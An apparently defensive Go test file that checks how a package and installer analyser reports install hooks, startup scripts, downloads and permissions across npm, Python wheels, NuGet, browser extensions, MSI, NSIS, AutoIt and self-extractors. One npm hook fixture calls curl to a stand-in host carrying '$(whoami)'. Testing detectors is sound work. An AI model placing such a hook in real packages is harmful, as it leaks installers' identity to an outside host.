package installer

import (
	"archive/tar"
	"bytes"
	"cmp"
	"compress/gzip"
	"encoding/binary"
	"errors"
	"hash/crc32"
	"io"
	"slices"
	"strings"
	"testing"

	"tribunal/shared/formats/archive"
	"tribunal/shared/formats/extent"
	"tribunal/shared/formats/filetype"
	"tribunal/shared/formats/install"
	"tribunal/shared/formats/layout"
	"tribunal/shared/formats/pe"
	"tribunal/shared/sample"
	"tribunal/shared/tools"
	"tribunal/shared/tools/tooltest"
	"tribunal/specimens/documents"
	"tribunal/specimens/installers"
	"tribunal/specimens/packages"
)

func fileOf(t testing.TB, data string) *tools.File {
	file := tooltest.File(t, "", []byte(data))
	file.Identity = filetype.Identify(file, file.Size)
	return file
}

func entries(namesAndContents ...string) (list []packages.Entry) {
	for pair := range slices.Chunk(namesAndContents, 2) {
		list = append(list, packages.Entry{Name: pair[0], Data: []byte(pair[1])})
	}
	return list
}

func zipOf(namesAndContents ...string) string {
	return string(packages.Zip(entries(namesAndContents...)...))
}

// tgzOf writes to memory, which cannot fail.
func tgzOf(namesAndContents ...string) string {
	var out bytes.Buffer
	compressed := gzip.NewWriter(&out)
	w := tar.NewWriter(compressed)
	for _, entry := range entries(namesAndContents...) {
		_ = w.WriteHeader(&tar.Header{Name: entry.Name, Size: int64(len(entry.Data))})
		_, _ = w.Write(entry.Data)
	}
	_, _ = w.Close(), compressed.Close()
	return out.String()
}

// rar5WithComment returns an archive that holds nothing but a stored comment.
func rar5WithComment(comment string) string {
	block := func(fields ...byte) string {
		header := append([]byte{byte(len(fields))}, fields...)
		return string(binary.LittleEndian.AppendUint32(nil, crc32.ChecksumIEEE(header))) + string(header)
	}
	size := byte(len(comment))
	return "Rar!\x1a\x07\x01\x00" + block(1, 0, 0) + block(3, 2, size, 0, size, 0, 0, 0, 3, 'C', 'M', 'T') + comment + block(5, 0, 0)
}

// lines words what the tool found, one fact on each.
func lines(t testing.TB, data string) (found []string) {
	out := tooltest.Run[Packages](t, packageTool(), fileOf(t, data), "")
	for _, p := range out.Packages {
		found = append(found, strings.TrimSpace(p.Kind+" "+p.Name+" "+p.Version))
		for _, step := range p.Steps {
			found = append(found, step.Hook+": "+strings.TrimSpace(cmp.Or(step.Command, step.Script, step.File)))
		}
		found = slices.Concat(found, p.Permissions, p.Downloads, p.NativeCalls)
	}
	return append(found, out.Unseen...)
}

var cases = []struct {
	name, data string
	want       []string
}{
	{"npm", tgzOf("package/package.json", "\ufeff"+`{"name": "a", "version": "1.0.0", "dependencies": {"b": "^1", "c": "https://example.org/c.tgz"},
		"scripts": {"prepare": "tsc", "test": "jest", "postinstall": "npm run more", "premore": "echo 1", "more": "npm run more"}, "Scripts": null}`,
		"package/binding.gyp", "{}", "package/node_modules/d/package.json", `{"scripts": {"install": "echo 2"}}`),
		[]string{"npm a 1.0.0", "postinstall: npm run more", "premore: echo 1", "more: npm run more", "node-gyp: package/binding.gyp", "https://example.org/c.tgz"}},
	{"a project of npm", zipOf("task/package.json", `{"scripts": {"prepare": "node a.js"}}`), []string{"npm", "prepare: node a.js"}},
	{"wheel", zipOf("a.pth", "# import no\n../lib\nimport a.start\n", "a/model.pth", "import no\n",
		"a-1.dist-info/METADATA", "Name: a\nVersion: 1\nRequires-Dist: b @ https://example.org/b.whl\n\nName: no\n"),
		[]string{"Python wheel a 1", "every start of Python: import a.start", "https://example.org/b.whl"}},
	{"source distribution", tgzOf("a-1/setup.py", "", "a-1/PKG-INFO", "Name: a\n", "a-1/pyproject.toml", "[build-system]\nbuild-backend = 'own'\nbackend-path = ['b']\n"),
		[]string{"Python source distribution a", "build: a-1/setup.py", "its own build back end, in b: own"}},
	{"NuGet", zipOf("a.nuspec", "<package><metadata><id>A</id><version>2</version></metadata></package>", "tools/net45/Install.ps1", "", "tools/other.ps1", "",
		"build/A.targets", `<?xml version="1.0" encoding="utf-16"?><Project><Target><Exec Command="echo &quot;1&quot;"/></Target></Project>`),
		[]string{"NuGet A 2", "install: tools/net45/Install.ps1", `build: echo "1"`}},
	{"crx", installers.CRX(entries("manifest.json", `{"manifest_version": 3, // a comment
		"name": "A", "permissions": ["cookies", {"socket": []}], "background": {"service_worker": "w.js"},
		"content_scripts": [{"matches": ["https://*/*"], "js": ["c.js"]}], "optional_permissions": ["tabs"]}`)...),
		[]string{"browser extension A", "background: w.js", "content script: c.js", "cookies", "optional tabs", "https://*/*"}},
	{"signed xpi", zipOf("META-INF/manifest.mf", "", "META-INF/mozilla.rsa", "", "manifest.json", `{"manifest_version": 2, "permissions": ["<all_urls>"]}`),
		[]string{"browser extension", "<all_urls>"}},
	{"vsix", zipOf("extension/package.json", `{"publisher": "p", "name": "a", "engines": {"vscode": "^1"}, "main": "./out/a.js", "activationEvents": ["*"],
		"scripts": {"postinstall": "never"}, "extensionPack": ["p.b"]}`), []string{"editor extension p.a", "start of the editor: ./out/a.js", "install p.b"}},
	{"MSIX", zipOf("AppxManifest.xml", `<Package xmlns:r="r"><Identity Name="A" Version="1"/><Application Executable="Psf.exe"/><r:Capability Name="runFullTrust"/></Package>`,
		"config.json", `{"applications": [{"startScript": {"scriptPath": "a.ps1"}}]}`), []string{"MSIX A 1", "start: Psf.exe", "startScript: a.ps1", "runFullTrust"}},
	{"RPM", installers.RPM("echo 1", ""), []string{"RPM", "post: echo 1"}},
	{"MSI", documents.Installer("MsgBox 1",
		documents.CustomAction{Action: "Set", Type: 51, Source: "SHELL", Target: "[SystemFolder]cmd.exe"},
		documents.CustomAction{Action: "Start", Type: 50 + 1024, Source: "SHELL", Target: `/c echo [\[]1[\]] [%USERNAME] [UNKNOWN]`},
		documents.CustomAction{Action: "Inline", Type: 37, Target: "var a;"}, documents.CustomAction{Action: "Stored", Type: 6, Source: "Data"},
		documents.CustomAction{Action: "SetQuiet", Type: 51, Source: "Quiet", Target: "echo 2"},
		documents.CustomAction{Action: "Quiet", Type: 1, Source: "Data", Target: "WixQuietExec"}, documents.CustomAction{Action: "Refuse", Type: 19, Target: "No."}),
		[]string{"MSI", `Start: "%WINDIR%\System32\cmd.exe" /c echo [1] %USERNAME% [UNKNOWN]`, "Inline: var a;", "Stored: MsgBox 1", "Quiet (WixQuietExec): Binary.Data", "Quiet: echo 2"}},
	{"NSIS 2", installers.Program(installers.NSIS("\xfd\x99\x80\\a.exe \xfc\xfd", "")), []string{"NSIS $(2)", `Exec: %TEMP%\a.exe ý`}},
	{"PyInstaller", installers.Program(installers.PyInstaller(installers.Entry{Kind: "s", Name: "pyiboot01_bootstrap"}, installers.Entry{Kind: "s", Name: "main"})),
		[]string{"PyInstaller", "start: main.pyc"}},
	{"AutoIt", installers.AutoIt("EA05", ">AUTOIT SCRIPT<", installers.AutoItCompressed("EA05",
		"$a = \"Run(1)\"\nInetGet('https://example.org/a', $b)\nRunWait(@ComSpec & \" /c echo \"\"\" & F($a, 1), '')\nExecute($a)\n", 400), true),
		[]string{"AutoIt", "start: script.au3", `RunWait: cmd.exe /c echo "F($a,1)`, "https://example.org/a",
			"its script evaluates text as code, and AutoIt is not interpreted; open it with another program in a safe place, and submit what it holds"}},
	{"7-Zip", installers.Program(";!@Install@!UTF-8!\r\n" + `RunProgram="hidcon:nowait:C:\\a.exe \"1\""` + "\r\nExecuteFile=\"b.msi\"\r\nExecuteParameters=\"/q\"\r\n;!@InstallEnd@!"),
		[]string{"7-Zip self-extractor", `RunProgram: C:\a.exe "1"`, "ExecuteFile: b.msi /q"}},
	{"WinRAR", installers.Program(rar5WithComment("; Setup=no\r\nSetup=a.exe -p=1\r\nSilent=1\r\n")), []string{"WinRAR self-extractor", "Setup: a.exe -p=1"}},
}

func TestWhatEachKindRunsAndAsksFor(t *testing.T) {
	for _, c := range cases {
		if got := lines(t, c.data); !slices.Equal(got, c.want) {
			t.Errorf("%s:\n got %q\nwant %q", c.name, got, c.want)
		}
	}
}

func TestAPlainArchiveIsNoPackage(t *testing.T) {
	_, err := packageTool().Run(t.Context(), fileOf(t, zipOf("tools/install.ps1", "echo 1", "manifest.json", `{"name": "a site"}`)), nil)
	if refusal, ok := errors.AsType[*tools.Error](err); !ok || refusal.Status != tools.StatusNotApplicable {
		t.Errorf("got %v", err)
	}
}

func TestAManifestThatIsPaddedPastTheLimitIsAGap(t *testing.T) {
	got := lines(t, zipOf("package/package.json", "{"+strings.Repeat(" ", 8<<20)+`"scripts": {"install": "echo 1"}}`))
	if len(got) != 2 || !strings.Contains(got[1], "past the limit") {
		t.Errorf("got %q", got)
	}
}

func TestIExpressKeepsItsCommandsInResources(t *testing.T) {
	plan := install.OfExtractor(strings.NewReader("cmd /c a.bat\x00<None>\x00"), extent.Extent{}, []pe.Resource{
		{Name: "CABINET"}, {Name: "RUNPROGRAM", Extent: extent.Extent{Size: 13}}, {Name: "POSTRUNPROGRAM", Extent: extent.Extent{Offset: 13, Size: 7}},
	})
	if want := []install.Step{{Hook: "RUNPROGRAM", Command: "cmd /c a.bat", Language: install.Batch}}; !slices.Equal(plan.Steps, want) {
		t.Errorf("got %+v", plan.Steps)
	}
}

func TestTraitsOfAPlan(t *testing.T) {
	for want, plan := range map[string]install.Plan{
		"":                                       {Kind: install.Wheel},
		"runs_at_installation":                   {Kind: install.NPM, Steps: []install.Step{{Command: "echo curl https://example.org; npm install a; git submodule update; node-gyp rebuild"}}},
		"runs_at_installation hook_uses_network": {Kind: install.NPM, Steps: []install.Step{{Command: "/usr/bin/curl https://example.org/$(whoami)"}}},
		"downloads silent script_maps_memory":    {Kind: "NSIS", IsSilent: true, Downloads: []string{"$0"}, NativeCalls: []string{"KERNEL32::VirtualAlloc"}},
		"permissions reads_every_site controls_browser": {Kind: install.BrowserExtension, Permissions: []string{"<all_urls>", "cookies"}},
	} {
		var facts tools.Facts
		Observe(&facts, &plan, "")
		var got []string
		for _, trait := range facts.Traits {
			got = append(got, strings.TrimPrefix(trait.ID, "package."))
		}
		if !slices.Equal(got, strings.Fields("kind "+want)) {
			t.Errorf("got %q, want %q", got, want)
		}
	}
}

// FuzzPlansAndPayloads reaches each reader of manifests, of installers' scripts and of their files.
func FuzzPlansAndPayloads(f *testing.F) {
	for _, c := range cases {
		f.Add(c.data)
	}
	f.Add(installers.Bundle("rates"))
	f.Add(installers.Program(installers.PyInstaller(installers.Entry{Kind: "z", Name: "a", Content: installers.Modules("rates")})))
	f.Add(installers.AutoIt("EA06", ">>>AUTOIT SCRIPT<<<", installers.AutoItCall(1, "rates"), false))
	f.Fuzz(func(t *testing.T, data string) {
		file := (&tools.File{}).Within(sampleOf(data), strings.NewReader(data))
		_, _ = Plans(file)
		payloads, _ := Payloads(file)
		for _, payload := range payloads {
			if payload.Walk == nil {
				continue
			}
			var claims layout.Layout
			_ = payload.Walk(&claims, func(entry archive.Entry) error {
				_, err := entry.Extract(func(content io.Reader) error {
					_, err := io.Copy(io.Discard, io.LimitReader(content, 1<<20))
					return err
				})
				return err
			})
			if claims.End() > file.Size {
				t.Errorf("it claims up to %d of %d bytes", claims.End(), file.Size)
			}
		}
	})
}

func sampleOf(data string) sample.Sample {
	return sample.Sample{Size: int64(len(data)), Identity: filetype.Identify(strings.NewReader(data), int64(len(data)))}
}
